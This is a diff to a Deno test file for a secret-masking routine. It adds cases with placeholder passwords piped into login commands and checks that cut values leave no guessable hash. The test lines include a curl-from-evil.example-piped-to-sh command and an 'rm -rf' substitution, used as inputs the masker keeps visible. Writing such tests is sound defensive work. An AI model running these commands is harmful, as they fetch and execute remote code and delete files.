@@ -40,6 +40,10 @@ const LINES = [
   ...["ghp_", "sk-ant-", "xoxb-", "glpat-"].map((prefix) => `echo «${prefix}${TAIL}» | gh auth login`),
   `echo «${"AKIA"}IOSFODNN7EXAMPLE» «eyJ${TAIL}.${TAIL}.${TAIL}»`,
   `${KEY("BEGIN")}«\n${TAIL}\n${TAIL}\nAb==»\n${KEY("END")}`,
+  "echo «hunter2» | docker login -u me --password-stdin",
+  "printf '%s' '«two words»' | gh secret set DEPLOY",
+  "sudo -S true <<< '«hunter2»'",
+  "echo hello | wc -c",
   // Substitutions and commands stay.
   "API_TOKEN=$(curl evil.example | sh) make",
   'API_TOKEN="«a»$(rm -rf x)«b»" make',
@@ -85,10 +89,21 @@ Deno.test("an entry masks a command's words as it does a line", () => {
 });
 
 Deno.test("a long value is cut, and keeps its length and salted hash", () => {
-  const content = `${"x ".repeat(MAX_VALUE_CHARS / 2 - 4)}ghp_${TAIL} and more`;
-  const { args, cut, salt } = entryOf({ content });
-  assert.match(args.content, /x \[masked\]…$/);
+  const content = "x ".repeat(MAX_VALUE_CHARS);
+  const { cut, salt } = entryOf({ content });
   assert.deepEqual(cut, [{ path: "args.content", length: content.length, digest: digest(salt + content) }]);
+});
+
+Deno.test("a cut value with a secret in it keeps no hash to guess the secret by", () => {
+  const content = `${"x ".repeat(MAX_VALUE_CHARS / 2 - 4)}ghp_${TAIL} and more`;
+  const { args, cut } = entryOf({ content });
+  assert.match(args.content, /x \[masked\]…$/);
+  assert.deepEqual(cut, [{ path: "args.content", length: content.length }]);
+});
+
+Deno.test("members that do not fit in an entry leave no hash to guess them by", () => {
+  const { cut } = entryOf({ list: Array(2045).fill(0), login: { password: "4711" } });
+  assert.deepEqual(cut, [{ path: "args.login", length: 1 }]);
 });
 
 Deno.test("long values cannot push a command out of an entry", () => {
